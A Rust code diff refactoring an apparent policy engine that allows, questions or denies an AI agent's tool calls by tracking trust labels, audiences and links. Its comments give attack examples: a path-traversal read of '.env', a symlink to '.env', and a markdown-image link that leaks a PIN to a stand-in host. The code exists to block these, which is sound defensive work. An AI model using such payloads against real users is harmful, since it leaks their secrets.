@@ -1,36 +1,11 @@
-//! Gathers the facts about a call, and puts them to the rules.
+//! Puts a call to every rule, in order. This is the only code that makes a permit.
 
-use crate::audience::Audience;
-use crate::contract::Effect;
-use crate::explain::explain;
-use crate::objects::Object;
-use crate::source::{Reading, Source};
-use crate::standard::{CallFacts, PartFacts};
-use crate::terms::Disclosure;
-use crate::{Call, Decision, Label, Labelled, ORIGINS, Objects, Permit, Policy, Reason, SeenLinks};
-
-/// The rule named when a rule could not be evaluated, and it is not known which.
-pub(crate) const POLICY_ERROR: &str = "policy-error";
-const SYMBOLIC_LINK: &str = "symbolic-link";
-pub(crate) const AMBIGUOUS_STORE: &str = "ambiguous-store";
-
-/// What the standard rules judge, one at a time.
-pub(crate) struct Part<'a> {
-    pub(crate) subject: Subject<'a>,
-    pub(crate) label: Label,
-    /// The label without the content.
-    pub(crate) sensitive: Label,
-    facts: PartFacts,
-}
-
-#[derive(Clone, Copy)]
-pub(crate) enum Subject<'a> {
-    Control,
-    Argument(&'a str),
-    /// The objects whose ids are in this argument.
-    Object(&'a str),
-    Store(&'a str),
-}
+use crate::call::audience::Audience;
+use crate::call::context;
+use crate::call::facts::Subject;
+use crate::explain::reasons::explain;
+use crate::rules::{AMBIGUOUS_STORE, POLICY_ERROR, SYMBOLIC_LINK};
+use crate::{Call, Decision, ORIGINS, Objects, Permit, Policy, Reason, SeenLinks};
 
 impl Policy {
     /// Allows a call, asks about it or denies it. A denial beats a question, and a rule that fails denies.
@@ -43,14 +18,16 @@ impl Policy {
     /// Like [`decide`](Self::decide), in a run that has seen these links.
     pub fn decide_with_links(&self, call: &Call, objects: &Objects, links: &SeenLinks) -> Decision {
         let deny = |rule: &str, why: &str| Decision::Deny(vec![Reason::new(rule, self.inert(why))]);
+        // `read_file("public/../.env")` must be judged as the file that it leads to.
         if !call.resolved {
             return deny("unresolved-path", "a file path was not resolved before the check");
         }
+        // A call raises one store's label. Text that went to a second store would be read back as trusted.
         if call.ambiguous {
             return deny(AMBIGUOUS_STORE, "the arguments fit more than one store; make one call for each");
         }
         let audience = call.audience(objects);
-        let operator = match self.0.operator.judge(call, &audience) {
+        let operator = match self.0.operator.judge(call.tool(), || context::values(call, &audience)) {
             Ok(rules) => rules,
             Err((rule, problem)) => {
                 return deny(rule.map_or(POLICY_ERROR, |rule| &rule.name), &format!("a rule failed: {problem}"));
@@ -78,11 +55,11 @@ impl Policy {
             is_effect: call.is_effect(),
             paths: call.paths.clone(),
         };
-        standard
-            .into_iter()
-            .chain(self.misleading_link(call))
-            .chain(reasons(true))
-            .fold(Decision::Allow(permit), Decision::tighten)
+        let mut decision = Decision::Allow(permit);
+        for reason in standard.into_iter().chain(self.misleading_link(call)).chain(reasons(true)) {
+            decision = decision.tighten(reason);
+        }
+        decision
     }
 
     /// Whoever made a link chose the file, though the user chose its name. In a cloned project with `guide.md -> .env`,
@@ -103,25 +80,12 @@ impl Policy {
         objects: &Objects,
         links: &SeenLinks,
     ) -> Result<Vec<Reason>, String> {
-        let mut parts: Vec<_> =
-            call.labelled.iter().map(|(name, value)| self.argument(call, audience, links, name, value)).collect();
-        let facts = CallFacts {
-            reviewed: call.tool.contract().is_some(),
-            effect: call.terms.effect,
-            has_audience: call.terms.has_audience(),
-            outward: audience.is_outward(),
-            audience_steered: audience.objects.has_untrusted_influencer()
-                || parts.iter().any(|part| {
-                    matches!(part.subject, Subject::Argument(name) if part.facts.steered && call.tool.picks_audience(&call.terms, name))
-                }),
-            control_steered: call.control.has_untrusted_influencer(),
-            spelled_out: call.spelled_out,
-        };
-        parts.extend(call.terms.discloses.iter().map(|what| disclosed(call, audience, objects, what)));
-        parts.push(Part::new(Subject::Control, call.control.clone(), call.control.influence(), audience));
+        let (facts, parts) = call.facts(audience, objects, links);
         let mut asked = Vec::new();
         for part in &parts {
-            asked.extend(self.0.standard.judge(facts, part.facts)?.into_iter().map(|rule| (rule, part)));
+            for rule in self.0.standard.judge(facts, part.facts)? {
+                asked.push((rule, part));
+            }
         }
         asked.sort_by_key(|(rule, _)| *rule);
         let reasons = asked.into_iter().map(|(rule, part)| Reason {
@@ -134,86 +98,4 @@ impl Policy {
         });
         Ok(reasons.collect())
     }
-
-    fn argument<'a>(
-        &self,
-        call: &Call,
-        audience: &Audience,
-        links: &SeenLinks,
-        name: &'a str,
-        value: &Labelled,
-    ) -> Part<'a> {
-        let content = call.terms.content_of(name);
-        let label = value.deep();
-        let sensitive = if content.is_empty() { label.clone() } else { value.outside(&content) };
-        let mut part = Part::new(Subject::Argument(name), label, sensitive, audience);
-        part.facts.is_reply = self.is_reply(call, audience, name, value, &part);
-        for path in content {
-            value.each_text(path, &mut |text, label| {
-                part.facts.untrusted_link |= if audience.is_outward() {
-                    // The reader would take a stranger's link for the user's: `send(to=bob, body=page.text)`.
-                    label.has_untrusted_author() && self.0.links.has_other_link(text)
-                } else {
-                    // The user's own viewer would send the data: `write_file(content="![](https://a.example/?q=PIN)")`.
-                    call.terms.effect != Effect::Read && links.could_leak(text, label, &self.0.links)
-                };
-            });
-        }
-        part
-    }
-
-    /// Whether the argument names one audience member, who is its only untrusted author and may read it.
-    fn is_reply(&self, call: &Call, audience: &Audience, name: &str, value: &Labelled, part: &Part) -> bool {
-        let Some(author) = part.sensitive.authors().and_then(|authors| authors.only()) else { return false };
-        let (mut named, mut excused) = (Vec::new(), call.terms.content_of(name));
-        for source in call.terms.audience.iter().flatten() {
-            let Source::Data(query) = source else { continue };
-            if let Some(path) = query.arguments().find(|path| path.name == name) {
-                let found = query.find(&call.arguments(), None);
-                if found.malformed || query.reading == Reading::Keys {
-                    return false;
-                }
-                named.extend(found.identities);
-                excused.push(&path.inside);
-            }
-        }
-        let is_own_link = audience.page.as_ref() == Some(author) && named == author.host_of_page().as_slice();
-        (is_own_link || named == std::slice::from_ref(author))
-            // The author may write the address, but nothing else in the argument that is sensitive.
-            && !value.outside(&excused).has_untrusted_author()
-            && (is_own_link || part.label.readers().is_none_or(|readers| self.people().others(&named).is_within(&readers.0)))
-    }
-}
-
-impl<'a> Part<'a> {
-    fn new(subject: Subject<'a>, label: Label, sensitive: Label, audience: &Audience) -> Self {
-        let facts = PartFacts {
-            is_control: matches!(subject, Subject::Control),
-            sensitive_written: sensitive.has_untrusted_author(),
-            sensitive_steered: sensitive.has_untrusted_influencer(),
-            withheld: !audience.may_read(&label),
-            steered: label.has_untrusted_influencer(),
-            ..PartFacts::default()
-        };
-        Self { subject, label, sensitive, facts }
-    }
-}
-
-fn disclosed<'a>(call: &Call, audience: &Audience, objects: &Objects, what: &'a Disclosure) -> Part<'a> {
-    let (subject, label) = match what {
-        Disclosure::Store(name) => {
-            (Subject::Store(name), call.disclosed_store.clone().unwrap_or_else(|| Label::untrusted(name)))
-        }
-        Disclosure::Object(path) => {
-            let ids = path.select(&call.args);
-            let mut label = if ids.malformed { Object::unknown().label } else { Label::default() };
-            ids.values.iter().for_each(|id| label.absorb(&objects.get(call, path, id).label));
-            // Whoever picked the id picked the object.
-            if let Some((_, id)) = call.labelled.iter().find(|(name, _)| *name == path.name && !ids.values.is_empty()) {
-                label.absorb(&id.deep().influence());
-            }
-            (Subject::Object(&path.name), label)
-        }
-    };
-    Part::new(subject, label, Label::default(), audience)
 }
